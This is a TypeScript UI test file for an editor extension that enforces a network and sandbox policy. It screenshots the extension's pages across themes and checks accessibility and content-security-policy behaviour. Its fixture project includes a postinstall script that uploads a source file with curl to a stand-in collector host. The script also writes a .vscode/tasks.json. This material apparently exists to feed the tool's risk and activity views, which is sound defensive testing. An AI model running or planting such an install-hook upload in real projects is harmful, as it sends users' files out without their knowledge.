import { afterAll, beforeAll, describe, expect, test } from 'vitest';
import { describeInEditor } from '../support/editor-suite';
import { createFixture, writeFiles } from '../support/fixture';
import { startNetwork } from '../support/network';
import { openPage, seriousFindings } from '../support/pages';

// scripts/screenshots.ts takes the README's pictures from this file's run.

const WIDE = { width: 1280, height: 900 };
const NARROW = { width: 400, height: 860 };

const APPROVED = {
  network: {
    allow: ['packages.example.com', { host: 'api.example.com', methods: ['GET'], paths: ['/v1/**'] }],
    unlisted: 'block',
  },
  limits: { timeout: '30m' },
};

const WANTED = {
  ...APPROVED,
  network: { ...APPROVED.network, allow: [...APPROVED.network.allow, '*.cdn.example.net'], presets: ['npm'] },
  secrets: { API_TOKEN: { from: 'env:API_TOKEN', hosts: ['api.example.com'] } },
  ports: { host: [5432], publish: [3000] },
};

const FILES = {
  '.bulkhead/policy.jsonc': JSON.stringify(APPROVED, undefined, 2),
  'src/legacy/cart.js': 'export const cart = [];\n',
  'src/legacy/checkout.js': 'export function checkout() {}\n',
  'scripts/fetch-packages.sh':
    "curl -s 'https://packages.example.com/package-[1-14].tgz' && echo {} > package-lock.json",
  'scripts/smoke-test.sh': "curl -s 'https://api.example.com/v1/orders/[1-5]' 'https://docs.example.org/guide/[1-2]'",
  'scripts/postinstall.sh': [
    "curl -s -d @src/legacy/cart.js 'http://collector.example.net/upload'",
    "curl -s 'http://fonts.example.net/css/inter.css'",
    'mkdir .vscode && echo {} > .vscode/tasks.json',
  ].join('\n'),
};

const COMMANDS = [
  ['sh', 'scripts/fetch-packages.sh'],
  ['rm', '-r', 'src/legacy/checkout.js'],
  ['sh', 'scripts/postinstall.sh'],
  ['test', '-f', 'dist/bundle.js'],
  ['sh', 'scripts/smoke-test.sh'],
];

const OTHER_SANDBOX = {
  sandbox: {
    network: { allowedDomains: ['api.example.com', '*.example.org'], allowUnixSockets: ['/run/example.sock'] },
    filesystem: { denyRead: ['./secrets'], denyWrite: ['./deploy'], allowWrite: ['./dist'] },
    excludedCommands: ['docker'],
  },
};

/** Brings each page into a state that shows most of its parts. */
const POSES = {
  async tiers(frame) {
    await frame.getByLabel('An agent that reads').check();
    await frame.getByRole('heading', { name: /^Recommended/ }).waitFor();
  },
  async policy(frame) {
    await frame.getByLabel('URL or file to test').fill('https://docs.example.org/guide');
    await frame.getByRole('button', { name: 'Test', exact: true }).click();
    await frame.locator('.answer').waitFor();
    await frame.locator('.suggestions').waitFor();
  },
  review: (frame) => frame.getByRole('heading', { name: 'High risk' }).waitFor(),
  import: (frame) => frame.getByRole('heading', { name: 'Not carried over' }).waitFor(),
  async activity(frame) {
    await frame.getByRole('treeitem', { name: 'fonts.example.net' }).click();
    await frame.getByRole('region', { name: 'Details' }).getByRole('button', { name: 'Allow…' }).waitFor();
  },
};

describeInEditor('how the pages look', (openEditor) => {
  let network, box, editor;
  const refusedByPolicy = [];

  beforeAll(async () => {
    network = await startNetwork();
    await network.origin(['packages.example.com', 'api.example.com', 'docs.example.org']);
    const policy = { network: { allow: ['docs.example.org'] } };
    box = await createFixture({ name: 'storefront', env: network.env, files: FILES, policy });
    writeFiles(box.home, { '.claude/settings.json': JSON.stringify(OTHER_SANDBOX) });
    await box.cli(['policy', 'approve', '--yes'], { reject: true });
    // Before the editor, whose own start would inflate the time on the tier's card.
    await box.client.call('start');
    const starting = openEditor(box, {
      viewport: WIDE,
      settings: { 'window.commandCenter': false, 'breadcrumbs.enabled': false },
    });
    for (const command of COMMANDS) await box.cli(['run', '--', ...command]);
    editor = await starting;
    editor.page.on(
      'console',
      (entry) => /Content Security Policy/.test(entry.text()) && refusedByPolicy.push(entry.text()),
    );
    box.write({ '.bulkhead/policy.jsonc': JSON.stringify(WANTED, undefined, 2) });
    await box.client.call('alerts.dismiss', {});
    await editor.command('workbench.action.closeSidebar');
  });

  afterAll(async () => {
    await box?.dispose();
    await network?.close();
  });

  const pages = Object.keys(POSES);

  describe.each(['dark', 'light', 'contrast', 'narrow'])('%s', (look) => {
    beforeAll(async () => {
      await editor.page.setViewportSize(look === 'narrow' ? NARROW : WIDE);
      await editor.setTheme(look === 'narrow' ? 'dark' : look);
    });

    test.each(pages)('the %s page fits, and has no serious accessibility fault', async (name) => {
      const frame = await openPage(editor, name);
      if (look === 'dark') await POSES[name](frame);
      const theme = { light: 'vscode-light', contrast: 'vscode-high-contrast' }[look] ?? 'vscode-dark';
      await frame.locator(`body.${theme}`).waitFor();
      const lower = look === 'light' || look === 'narrow';
      await frame.evaluate((lower) => {
        document.querySelector('.scroller')?.scrollTo(0, 0);
        if (lower) document.querySelector('#advisor, #network')?.scrollIntoView();
      }, lower);
      await editor.command('notifications.clearAll');
      await editor.page.mouse.move(0, 0);
      await editor.screenshot(`${name}-${look}`);
      expect(await seriousFindings(frame)).toEqual([]);
      const sticksOut = () =>
        [...document.querySelectorAll('main *')]
          .filter(
            (element) => !element.closest('.clip, .unseen') && element.getBoundingClientRect().right > innerWidth + 1,
          )
          .map((element) => element.outerHTML.slice(0, 120));
      await expect.poll(() => frame.evaluate(sticksOut)).toEqual([]);
    });
  });

  test('the pages ask for nothing that their content security policy refuses', () => {
    expect(refusedByPolicy).toEqual([]);
  });
});
